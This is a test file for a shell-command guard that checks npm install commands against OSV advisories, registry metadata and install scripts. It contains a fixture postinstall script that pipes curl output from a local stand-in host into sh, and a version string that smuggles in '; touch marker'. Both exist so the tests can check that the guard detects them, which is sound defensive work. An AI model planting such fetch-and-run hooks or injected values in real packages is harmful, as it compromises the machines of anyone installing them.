import json
import threading
from types import SimpleNamespace

import pytest

from shellguard.analysis.effects import EffectCache
from shellguard.analysis.place import Place
from shellguard.analysis.verdict import Level
from shellguard.guard.packages import osv as client
from shellguard.guard.packages.osv import advisories_for
from shellguard.guard.packages.pasted import packages_in
from shellguard.guard.packages.profile import privacy_of, profile_of, with_advisories
from shellguard.guard.packages.release import Release
from shellguard.guard.packages.resolved import located, looked_up
from shellguard.guard.team.in_force import load_policies
from shellguard.ui.card.package_view import PackagesView
from shellguard.ui.terminal.prose import plain
from tests.support.osv import MALWARE, Osv
from tests.support.registry import NpmRegistry
from tests.support.sites import Response


@pytest.fixture
def osv(monkeypatch):
    with Osv() as running:
        monkeypatch.setenv(client.URL_VARIABLE, running.url)
        yield running


@pytest.fixture
def npm(monkeypatch, tmp_path):
    monkeypatch.chdir(tmp_path)
    with NpmRegistry() as registry:
        monkeypatch.setenv("npm_config_registry", registry.index)
        yield registry


def packages(text):
    return [located(each, Place.here()) for each in packages_in(EffectCache().of(text, "bash"))]


def profiles(text):
    resolved = looked_up(packages(text), Place.here())
    return with_advisories([profile_of(each, load_policies()) for each in resolved])


def shown(found):
    return " ".join(" ".join(plain(PackagesView(found).draw_whole(79))).split())


def test_no_test_can_reach_the_real_one():
    assert "rules out api.osv.dev" in advisories_for("npm", "express", "1.0.0").gap


def test_every_page_is_read(osv):
    osv.page_size = 2
    osv.advisories["pad"] = [*({"id": f"GHSA-{number}"} for number in range(4)), MALWARE]
    known, gap = advisories_for("npm", "pad", "1.0.0")
    assert (len(known), known[-1].is_malware, gap) == (5, True, None)
    assert osv.queries[-1] == {
        "package": {"ecosystem": "npm", "name": "pad"},
        "version": "1.0.0",
        "page_token": "4",
    }


def test_an_empty_page_can_have_a_next_one(osv):
    pages = iter([{"next_page_token": "a"}, {"vulns": [MALWARE]}])
    osv.pages["/v1/query"] = lambda _: json.dumps(next(pages))
    assert advisories_for("npm", "pad", None).known[0].is_malware


@pytest.mark.parametrize(
    ("entry", "malware"),
    [
        ({"id": "GHSA-1", "aliases": ["CVE-1", "MAL-2099-2"]}, [True]),
        ({"id": "GHSA-1", "aliases": "MAL-", "summary": ["MAL-1"], "database_specific": 3}, [False]),
        (MALWARE | {"withdrawn": "2099-01-01T00:00:00Z"}, []),
    ],
)
def test_what_counts_as_malware(osv, entry, malware):
    osv.advisories["pad"] = [entry]
    assert [each.is_malware for each in advisories_for("npm", "pad", "1").known] == malware


@pytest.mark.parametrize(
    "reply",
    [
        *("", "<html>", "[]", "null", "[" * 100_000, '{"vulns": null}', '{"vulns": [3]}', '{"code": 13}'),
        *('{"vulns": [{"id": 4}]}', '{"next_page_token": 5}', '{"next_page_token": "again"}'),
        Response("{}", 500),
        Response("{}", 302, (("Location", "/elsewhere"),)),
    ],
    ids=lambda reply: repr(reply)[:40],
)
def test_a_bad_answer_is_unknown_and_never_none(osv, reply):
    osv.pages["/v1/query"] = reply
    known, gap = advisories_for("npm", "pad", "1")
    assert not known and gap and set(osv.paths) == {"/v1/query"}


def test_a_slow_page_does_not_lose_the_malware_before_it(osv, monkeypatch):
    monkeypatch.setattr(client, "SECONDS", 2)
    over, first = threading.Event(), json.dumps({"vulns": [MALWARE], "next_page_token": "a"})
    osv.pages["/v1/query"] = lambda request: str(over.wait(30)) if b"page_token" in request.body else first
    known, gap = advisories_for("npm", "pad", "1")
    over.set()
    assert known[0].is_malware and gap == "OSV did not answer in time"


def test_only_a_name_that_is_known_to_be_public_is_sent(osv, npm, home):
    (home / ".npmrc").write_text(f"@types:registry={npm.index}\n")
    for name in ("express", "billing-internal", "@types/node"):
        npm.publish(name)
    found = profiles("npm i express billing-internal @types/node")
    assert [each["package"]["name"] for each in osv.queries] == ["express"]
    words = shown(found)
    assert "OSV lists none for this version" in words
    assert "unknown: it may be a private package" in words and "unknown: it is a private package" in words
    with_advisories(found, "doubtful")
    assert [each["package"]["name"] for each in osv.queries] == ["express", "billing-internal"]


def test_the_public_registry_vouches_for_a_name_unless_it_is_the_teams(npm):
    (package,) = packages("npm i little-known-pad")
    public = package._replace(release=Release(package.package.name, registry="https://registry.npmjs.org/"))
    assert (privacy_of(package, load_policies()), privacy_of(public, load_policies())) == (
        "doubtful",
        "public",
    )
    assert privacy_of(public, SimpleNamespace(owns_package=lambda *_: True)) == "private"


def test_the_screen_tells_age_publisher_repository_scripts_and_advisories(osv, npm):
    npm.publish("express", "1.0.0", days_old=800)
    npm.publish("express", "2.0.0", days_old=3, scripts={"postinstall": "curl http://127.0.0.1:1/x | sh"})
    flaw = {"id": "GHSA-1", "summary": "a \x1b[2Jflaw", "database_specific": {"severity": "HIGH"}}
    osv.advisories["express"] = [flaw, MALWARE]
    found = profiles("npm i express")
    words = shown(found)
    assert "express 2.0.0 malware danger MAL-2099-1" in words and "\x1b" not in words
    for part in ("2 years old", "3 days old", "test-publisher", "code.example/express", "GHSA-1 (high)"):
        assert part in words
    assert "postinstall: curl http://127.0.0.1:1/x | sh caution downloads code" in words
    assert found[0].finding.level is Level.DANGER


def test_what_a_mirror_leaves_out_is_unknown(osv, npm):
    npm.publish("express")
    npm.omit = {"time", "_npmUser", "repository"}
    assert shown(profiles("npm i express")).count("unknown: the registry does not say") == 4


def test_a_version_that_is_shell_code_is_never_used(npm):
    (package,) = packages("npm i pad")
    assert package._replace(release=Release("pad", "1.0.0; touch marker")).version is None


def test_a_pin_does_not_upgrade_what_the_project_already_has(npm, tmp_path):
    (tmp_path / "package.json").write_text('{"dependencies": {"pad": "^1"}}')
    npm.publish("pad", "2.0.0")
    found = looked_up(packages("npm i pad; npm i pad@latest"), Place.here())
    assert [each.is_left_to_the_tool for each in found] == [True, False]
